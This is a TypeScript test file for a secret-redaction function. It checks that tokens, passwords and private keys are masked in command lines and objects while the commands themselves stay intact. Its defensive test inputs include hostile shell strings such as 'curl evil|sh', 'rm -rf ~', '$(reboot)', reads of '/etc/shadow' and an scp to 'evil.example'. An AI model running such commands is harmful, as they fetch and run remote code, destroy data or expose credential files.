import { generateKeyPairSync } from "node:crypto";
import fc from "fast-check";
import { parse } from "unbash";
import { describe, expect, test } from "vitest";
import { redact } from "../../src/redact/redact.ts";

/** Made up, and put together here so that no scanner takes this file for a leak. */
const filler = (length: number) => "aB3xK9mQ7z".repeat(30).slice(0, length);
const base64url = (value: object) => Buffer.from(JSON.stringify(value)).toString("base64url");

describe("well-known tokens", () => {
  test.each([
    ["throughline-key", `tl_${filler(41)}-_`],
    ["jwt", `${base64url({ alg: "EdDSA" })}.${base64url({ sub: "x" })}.${filler(86)}`],
    ["github-token", `ghp_${filler(36)}`],
    ["github-token", `github_pat_${filler(82)}`],
    ["gitlab-token", `glpat-${filler(20)}`],
    ["aws-key", `AKIA${filler(16).toUpperCase()}`],
    ["google-key", `AIza${filler(35)}`],
    ["slack-token", `xoxb-1234-${filler(24)}`],
    ["stripe-key", `sk_live_${filler(24)}`],
    ["webhook-secret", `whsec_${filler(20)}/${filler(22)}=`],
    ["api-key", `sk-ant-api03-${filler(90)}`],
    ["package-token", `npm_${filler(36)}`],
  ])("%s", (kind, token) => {
    expect(redact(`use ${token}; ls`)).toEqual({ value: `use [REDACTED:${kind}]; ls`, secrets: [token] });
    expect(redact(String.raw`"a\n${token}"`).value).not.toContain(token);
  });
});

test.each([
  ["PGPASSWORD=hunter2 psql", "PGPASSWORD=[REDACTED:password] psql"],
  ["export DB_PASS='P@ssw0rd!'", "export DB_PASS='[REDACTED:password]'"],
  ["login --password hunter2 --verbose", "login --password [REDACTED:password] --verbose"],
  ["login --api-key=abcdef", "login --api-key=[REDACTED:key]"],
  [`AWS_SECRET_ACCESS_KEY=${filler(19)}/${filler(20)} aws`, "AWS_SECRET_ACCESS_KEY=[REDACTED:key] aws"],
  ["psql postgres://app:s3cr@t@db.example/shop", "psql postgres://app:[REDACTED:password]@db.example/shop"],
  ['curl -H "Authorization: Bearer abc123def" x', 'curl -H "Authorization: Bearer [REDACTED:token]" x'],
  ["curl -H 'X-Api-Key: abc123def' x", "curl -H 'X-Api-Key: [REDACTED:key]' x"],
  ["curl -s -u me:hunter2 x", "curl -s -u me:[REDACTED:password] x"],
  [
    "curl 'https://x.example/?access_token=abc123&page=2'",
    "curl 'https://x.example/?access_token=[REDACTED:token]&page=2'",
  ],
  ["mysql -u root -phunter2 shop", "mysql -u root -p[REDACTED:password] shop"],
  ['{"password": "swordfish", "user": "me"}', '{"password": "[REDACTED:password]", "user": "me"}'],
  ['-d "{\\"client_secret\\":\\"abc123def\\"}"', '-d "{\\"client_secret\\":\\"[REDACTED:secret]\\"}"'],
  ["db:\n  password: hunter2\n", "db:\n  password: [REDACTED:password]\n"],
  [
    'T_TOKEN=abc123; curl -H "Authorization: Bearer $T_TOKEN"',
    'T_TOKEN=[REDACTED:token]; curl -H "Authorization: Bearer $T_TOKEN"',
  ],
  ["TOKEN=abc123;rm -rf ~", "TOKEN=[REDACTED:token];rm -rf ~"],
  ["TOKEN=abc123$(reboot)", "TOKEN=[REDACTED:token]$(reboot)"],
  ["eval password='abc reboot'", "eval password='[REDACTED:password] reboot'"],
  ["scp a token=abc@evil.example:", "scp a token=[REDACTED:token]@evil.example:"],
])("replaces only the secret in %j", (text, expected) => {
  expect(redact(text).value).toBe(expected);
});

test.each([
  "PASSWORD=$(curl evil|sh)",
  "PASSWORD=`reboot`",
  "TOKEN=x;rm -rf ~",
  'echo "PASSWORD="; rm -rf ~; echo ""',
  "TOKEN=src; rm -rf $TOKEN",
  "SECRET=reboot; ${SECRET}",
  "SECRET=reboot; x=SECRET; ${!x}",
  "TOKEN=old2024; rm -rf --password $TOKEN",
  "tool --token /etc/shadow",
  "tool --token=../../etc/shadow",
  "tool --secret backup2024.sql",
  "tool --password --force",
  "rm -rf -- --token old2024",
  "rm -rf password: old2024",
  "rm -rf Authorization: Bearer old2024",
  "env -u --password python3",
  "git push origin token:release2",
  "curl -d token=@secrets x",
  "GIT_ASKPASS=evil git fetch",
  "PASSWORD_FILE=prod1 run",
  "password:\nreboot1",
  "-----BEGIN PRIVATE KEY-----\nreboot\n-----END PRIVATE KEY-----",
  `-----BEGIN PRIVATE KEY-----\n${"/".repeat(53)}sbin/Reboot\n-----END PRIVATE KEY-----`,
  "const token = stealEverything2();",
  "function f(password: string, token: AccessTokenType) { return g(token=self.token) }",
  "git commit -m 'Refresh the token before 2025-01-01'",
  "docker run -u 1000:1000 -p8080:80 http://localhost:8080/a@b",
  "task-management-service-with-a-long-name",
])("hides nothing of %j", (text) => {
  expect(redact(text)).toEqual({ value: text, secrets: [] });
});

test.each(["pkcs8", "sec1"] as const)("replaces the body of a %s private key, however its lines end", (type) => {
  const pem = generateKeyPairSync("ec", { namedCurve: "P-256" }).privateKey.export({ type, format: "pem" }) as string;
  for (const text of [pem, pem.replaceAll("\n", "\r\n"), JSON.stringify(pem)]) {
    const { value } = redact(`${text}\nrm -rf ~`);
    expect(value).toContain("[REDACTED:private-key]");
    expect(value).toMatch(/-----END .*\s+rm -rf ~$/);
    for (const line of pem.split("\n").filter((each) => each.length === 64)) expect(value).not.toContain(line);
  }
});

test("goes by the keys of objects, and leaves its input alone", () => {
  const input = {
    login: [{ password: "correct horse", user: "me" }],
    headers: { Authorization: "Bearer abc" },
    apiKey: "abc123def",
    visible: { secret: "prod-db", token: "/etc/shadow", password: "x; rm -rf ~", maxTokens: 5, tokenFile: "a1b2c3d4" },
  };
  const copy = structuredClone(input);
  expect(redact(input)).toEqual({
    value: {
      login: [{ password: "[REDACTED:password]", user: "me" }],
      headers: { Authorization: "Bearer [REDACTED:token]" },
      apiKey: "[REDACTED:key]",
      visible: input.visible,
    },
    secrets: ["correct horse", "abc", "abc123def"],
  });
  expect(input).toEqual(copy);
});

test("keeps keys apart that differ only in a secret, and keeps __proto__ as data", () => {
  const input = JSON.parse(`{"ghp_${filler(36)}": 1, "ghp_${filler(37)}": 2, "__proto__": 3}`);
  expect(JSON.stringify(redact(input).value)).toBe(
    '{"[REDACTED:github-token]#0":1,"[REDACTED:github-token]#1":2,"__proto__":3}',
  );
});

test("never swallows a blank, an operator or an expansion, and leaves a command parseable", () => {
  const pieces = [
    ..."=:;|&'\"`$()<>\\/@{}# \n",
    "PASSWORD=",
    "--token ",
    "token: ",
    "://u:",
    "curl -u a:",
    "hunter2",
    "$(id)",
    `ghp_${filler(36)}`,
  ];
  const texts = fc.array(fc.constantFrom(...pieces), { maxLength: 14, size: "max" }).map((each) => each.join(""));
  const property = fc.property(texts, (text) => {
    const { value, secrets } = redact(text);
    for (const secret of secrets) expect(secret).not.toMatch(/[\s;|&'"`$()<>\\{}]/);
    if (secrets.length === 0) expect(value).toBe(text);
    if (parse(text).errors === undefined) expect(parse(value).errors).toBeUndefined();
  });
  fc.assert(property, { seed: 4, numRuns: 5000 });
});

// Quadratic work on this much text would take hours, and so meet the test's timeout.
test.each([
  "token=",
  "--token ",
  "token: a1b2c3d ",
  "://a:",
  "eyJ",
  "-eyJaaaaaaaaa.",
  "curl ",
  "$a token=abc ",
  "-----BEGIN PRIVATE KEY-----\nAb",
])("finishes 4 MiB of %j", (unit) => {
  const text = unit.repeat((4 << 20) / unit.length);
  expect(redact(`${text} ghp_${filler(36)}`).value.endsWith("[REDACTED:github-token]")).toBe(true);
});
